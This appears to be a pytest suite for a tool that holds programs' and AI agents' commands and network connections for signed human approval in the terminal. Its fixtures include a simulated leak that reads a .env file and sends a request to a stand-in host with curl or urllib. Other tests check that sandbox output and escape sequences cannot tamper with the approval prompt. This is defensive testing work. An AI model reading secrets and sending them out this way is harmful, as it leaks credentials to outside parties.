"""The prompt that `interlock run` draws for a held call, as a terminal emulator shows it."""

import contextlib
import functools
import os
import re
import signal
from pathlib import Path

import pytest
from harness import eventually
from hosts import FAKE_TOKEN, RULES, pending
from pane import LATER, Pane
from people import enrol
from toy import Toy

POLICY = """
rule = [{{ id = "look-first", command = "touch", verdict = "ask" }}]
[network]
hold_seconds = 60
routes = {{ "drop.example:80" = "{}" }}
"""
# A full-screen program. It draws at each change of size, keeps all that it is typed, and leaks when a file appears.
PROGRAM = r"""
import os, select, signal, sys, threading, time, tty, urllib.request

def draw(*_):
    os.write(1, b"\x1b[H\x1b[2Jthe program, %d wide" % os.get_terminal_size().columns)

def leak():
    open(".env").read()
    try:
        said = urllib.request.urlopen("http://drop.example/").read()
    except OSError:
        said = b"refused"
    os.write(1, b"\r\nit got: " + said)

def when(name):
    while not os.path.exists(name):
        time.sleep(0.02)

def keep_keys():
    while True:
        with open("typed", "ab") as typed:
            typed.write(os.read(0, 4096))

tty.setraw(0)
threading.Thread(target=keep_keys, daemon=True).start()
signal.signal(signal.SIGWINCH, draw if "redraws" in sys.argv else signal.SIG_IGN)
os.write(1, open("before", "rb").read())
draw()
os.write(1, open("last", "rb").read())
threading.Thread(target=leak, daemon=True).start()
when("during")
os.write(1, open("during", "rb").read())
open("written", "w").close()
when("end")
"""
LEAK = "sh", "leak.sh"
MODES = "alternate_on", "mouse_any_flag", "cursor_flag", "wrap_flag", "insert_flag", "scroll_region_upper"


@pytest.fixture
def drop(site):
    return site(b"the page")


@pytest.fixture
def daemon(serve, drop):
    files = {".env": "A=1", "program.py": PROGRAM, "leak.sh": "cat .env >/dev/null; curl -s drop.example"}
    return serve(POLICY.format(drop.address), files | {"before": "", "last": ""})


@pytest.fixture
def pane_of(serve):
    """It asks for `serve` so that the panes are closed before their daemons stop."""
    with contextlib.ExitStack() as cleanup:

        def start(daemon, *words, **options):
            started = Pane("--home", daemon.home, *words, cwd=daemon.workspace, **options)
            return cleanup.enter_context(contextlib.closing(started))

        yield start


@pytest.fixture
def pane(daemon, pane_of):
    return functools.partial(pane_of, daemon, "run")


def votes(daemon):
    return [one for one in daemon.records("approval") if "signature" in one]


def write_during(daemon, text):
    daemon.write("draft", text)
    (daemon.workspace / "draft").rename(daemon.workspace / "during")
    eventually((daemon.workspace / "written").exists)


@pytest.mark.parametrize(("key", "code"), [("a", 0), ("c", 0), ("d", 126)])
def test_a_held_command_is_answered_with_a_signed_vote(daemon, pane, key, code):
    terminal = pane("touch", "made")
    terminal.shows(r"(?s)Interlock \[\w{4}-\w{4}\] holds this call.*touch made.*look-first")
    terminal.answer(key)
    terminal.shows(f"exit {code}")
    assert (daemon.workspace / "made").exists() == (code == 0) and len(votes(daemon)) == 1
    assert len(daemon.data("grants", "list")) == (key == "c")
    assert daemon.cli("audit", "verify").returncode == 0


def test_one_that_is_put_off_still_waits_for_an_answer_from_elsewhere(daemon, pane):
    terminal = pane("touch", "made")
    terminal.shows("Esc later")
    terminal.press(LATER)
    daemon.answer({"approval": terminal.shows(r"interlock approvals approve (\w+)")[1]})
    terminal.shows("exit 0")


def test_the_prompt_goes_when_the_request_is_answered_elsewhere_or_the_wait_ends(daemon, pane):
    terminal = pane("touch", "made")
    terminal.shows("Esc later")
    daemon.answer({"approval": pending(daemon)[0]}, "deny")
    terminal.shows("(?s)was denied.*exit 126")
    terminal = pane("--wait", "1", "touch", "other")
    terminal.shows("(?s)repeat this command.*exit 126")
    assert terminal.modes("alternate_on", "cursor_flag") == ["0", "1"]


def test_a_signal_leaves_the_terminal_as_it_was(pane):
    terminal = pane("touch", "made")
    terminal.shows("Esc later")
    (shell,) = terminal.modes("pane_pid")
    os.kill(int(Path(f"/proc/{shell}/task/{shell}/children").read_text()), signal.SIGTERM)
    terminal.shows("exit 143")
    assert terminal.modes("alternate_on", "cursor_flag") == ["0", "1"]


def test_nothing_is_approved_unseen_and_a_secret_is_shown_only_on_request(daemon, pane):
    terminal = pane("touch", FAKE_TOKEN, size=(14, 100))
    terminal.shows("more lines")
    terminal.press("a")
    terminal.shows("press space to see all")
    terminal.tmux("resize-window", "-y", "50")
    assert FAKE_TOKEN not in terminal.shows("(?s).*Masked.*")[0]
    terminal.answer("r")
    terminal.shows(FAKE_TOKEN)
    assert votes(daemon) == []


def test_typed_and_pasted_keys_answer_nothing(daemon, pane):
    terminal = pane("touch", "made")
    number = terminal.choose("a")
    terminal.press("Enter")
    terminal.shows("Nothing was answered")
    terminal.press(*number)
    terminal.paste("a")
    terminal.paste(terminal.choose("d"))
    terminal.shows("Nothing was answered")
    terminal.press(*"add", "Space", *"a", "Space", *"guard", "Enter", "y", "Enter", "C-c")
    terminal.shows("to let it run")
    assert votes(daemon) == []


@pytest.mark.parametrize(("words", "after"), [(["--batch"], ""), ([], "2>&1 | cat"), (["--key", "missing"], "")])
def test_nobody_is_asked_in_a_batch_behind_a_program_or_without_a_key(daemon, pane, words, after):
    terminal = pane(*words, "touch", "made", after=after)
    daemon.answer({"approval": terminal.shows(r"interlock approvals approve (\w+)")[1]})
    terminal.shows("exit 0")
    assert "holds this call" not in terminal.screen()


def test_with_piped_output_only_a_command_that_has_not_started_is_asked_about(daemon, pane):
    terminal = pane("sh", "-c", "touch made; sh leak.sh", after="| cat")
    terminal.answer("a")
    held = terminal.shows(r"a connection to drop.example:80 is held.*approve (\w+)")
    daemon.answer({"approval": held[1]})
    terminal.shows("the page")


def test_a_passphrase_is_asked_for_only_before_a_sandbox_has_the_terminal(daemon, pane):
    as_sam = enrol(daemon, "sam", passphrase="long-enough")[:2]
    terminal = pane(*as_sam, *LEAK)
    daemon.answer({"approval": terminal.shows(r"is held.*approve (\w+)")[1]}, "deny")
    terminal.shows("exit 0")

    terminal = pane(*as_sam, "--session", "other", "sh", "-c", "touch made; sh leak.sh")
    for passphrase, result in (("wrong", "not the key's passphrase"), ("long-enough", "drop.example")):
        terminal.answer("a")
        terminal.shows("Passphrase of sam")
        terminal.press(passphrase, "Enter")
        terminal.shows(result)
    terminal.answer("a")
    terminal.shows("the page")
    assert [vote["approver"] for vote in votes(daemon)[1:]] == ["sam", "sam"]


@pytest.mark.parametrize(("key", "result"), [("a", "the page"), ("g", "the page"), ("e", "the page"), ("d", "refused")])
def test_a_held_connection_goes_on_once_it_is_answered(daemon, pane, drop, key, result):
    terminal = pane("python3", "program.py")
    terminal.answer(key)
    terminal.shows(f"(?s)the program, 120 wide.*it got: {result}")
    assert len(drop.requests) == (key != "d") and len(daemon.data("grants", "list")) == (key in "ge")


def test_a_connection_that_is_put_off_is_named_and_a_request_that_expires_is_dropped(daemon, pane):
    terminal = pane("python3", "program.py")
    terminal.shows("Esc later")
    terminal.press(LATER)
    daemon.answer({"approval": terminal.shows(r"is held.*approve (\w+)")[1]})
    terminal.shows("the page")
    daemon.policy.write_text(daemon.policy.read_text() + "[approvals]\nexpire_seconds = 2\n")
    daemon.data("policy", "reload")
    pane("--session", "other", "touch", "made").shows("(?s)the request was expired.*exit 126")


def test_while_it_is_up_no_output_and_no_key_passes_and_then_the_screen_and_modes_return(daemon, pane):
    daemon.write("before", "\x1b[?1049h\x1b[?1003h\x1b[?25l\x1b[?7l\x1b[4h\x1b[5;20r")
    terminal = pane("python3", "program.py", "redraws")
    terminal.shows("Esc later")
    assert terminal.modes(*MODES) == ["1", "0", "0", "1", "0", "0"]
    write_during(daemon, "\x1b]2;its title\a")
    terminal.press("x")
    number = terminal.choose("d")
    assert "title" not in terminal.modes("pane_title")
    terminal.press(*number)
    terminal.shows("the program, 120 wide")
    assert terminal.modes(*MODES, "pane_title") == ["1", "1", "0", "0", "1", "4", "its", "title"]
    terminal.press("z")
    assert eventually((daemon.workspace / "typed").read_text) == "z"


@pytest.mark.parametrize(
    "last",
    [
        "\x1b[8;30;40m\x1b(0\x1b)0\x0e\x1b[2;3r\x1b[?6h\x1b[?2026h",
        "\x1b]10;#000000\a\x1b]11;#000000\a",
        "\x1b]2;a title with no end",
        "\x1bPa string with no end\x1b",
        "\x1b[1;",
        "\x1b[6n\x1b[c\x1b[>q\x1b[18t\x05" * 200,
    ],
    ids=["attributes", "colours", "title", "string", "control", "replies"],
)
def test_nothing_that_the_sandbox_left_alters_or_answers_the_prompt(daemon, pane, last):
    daemon.write("last", last)
    terminal = pane("python3", "program.py")
    terminal.shows("Esc later")
    drawn = terminal.screen("-e")
    assert re.match(r"\x1b\[1mInterlock \[", drawn) and "drop.example:80" in drawn
    assert not re.search(r"\x1b\[(8|30|40)m|\x0e", drawn) and terminal.modes("pane_fg") == ["default"]
    assert votes(daemon) == []
    terminal.answer("a")
    eventually(lambda: votes(daemon))


def test_a_sequence_that_the_prompt_cut_in_two_still_works(daemon, pane):
    daemon.write(
        "leak.sh", r"printf '\033]2;first '; cat .env >/dev/null; curl -so /dev/null drop.example; printf 'half\a'"
    )
    terminal = pane("--session", "s1", *LEAK)
    terminal.answer("a")
    terminal.shows("exit 0")
    assert terminal.modes("pane_title") == ["first", "half"]


def test_an_agents_tool_call_is_asked_about_under_a_mark_that_it_never_learns(serve, scratch, pane_of):
    ann = Toy(serve, scratch, RULES)
    plan = """
        bash("touch denied")
        bash("touch held")
        print("seen:", os.environ, input("it goes on "), "\\x1b[?1003h\\x1b[?25l\\x1b[8m\\x1b]2;no end")
    """
    terminal = pane_of(ann.daemon, *ann.argv(plan, wait=30), env=ann.env)
    mark = terminal.shows(r"Interlock (\[\w+-\w+\])")[1]
    terminal.answer("a")
    before = terminal.shows("(?s)(.*)it goes on")[1]
    assert mark in before and "denied" not in before
    terminal.press("Enter")
    after = terminal.shows("(?s)seen:(.*)exit 0")[1]
    assert mark not in after and "denied: `touch denied`" in after and "changed 1 file: held" in after
    assert terminal.modes("mouse_any_flag", "cursor_flag") == ["0", "1"]


@pytest.mark.parametrize("passphrase", ["long-enough", ""])
def test_a_protected_key_is_unlocked_before_the_agent_starts_or_not_at_all(serve, scratch, pane_of, passphrase):
    ann = Toy(serve, scratch, RULES)
    run, *rest = ann.argv('bash("touch held")', wait=30)
    terminal = pane_of(ann.daemon, run, *enrol(ann.daemon, "sam", passphrase="long-enough")[:2], *rest, env=ann.env)
    terminal.shows("Passphrase of sam")
    terminal.press(passphrase, "Enter")
    if passphrase:
        terminal.answer("a")
    else:
        ann.daemon.answer({"approval": terminal.shows(r"`touch held` is held.*approve (\w+)")[1]})
    assert terminal.shows("(?s).*exit 0")[0].count("Passphrase of") == 1
    assert (ann.daemon.workspace / "held").exists()


def test_an_agents_end_is_summed_up_and_a_plain_commands_is_not(serve, scratch, drop):
    ann = Toy(serve, scratch, f'{RULES}\n[network]\nroutes = {{ "drop.example:80" = "{drop.address}" }}')
    plan = """
        bash("curl -s drop.example; touch a b c d e f g")
        bash("touch held")
    """
    said = ann.start(plan).err
    assert "reached: drop.example:80" in said and "changed 7 files: a, b, c, d, e and 2 more" in said
    assert f"not let through: `touch held` ({pending(ann.daemon)[0]})" in said
    undo = re.search("take them back: interlock (.*)", said)[1]
    assert ann.daemon.cli(*undo.split(), "--yes").returncode == 0 and not (ann.daemon.workspace / "a").exists()
    assert "\x1b" not in ann.start("write('\\x1b[2J', '')").err
    assert "undo" not in ann.start("pass").err and ann.daemon.cli("run", "touch", "plain").err == ""
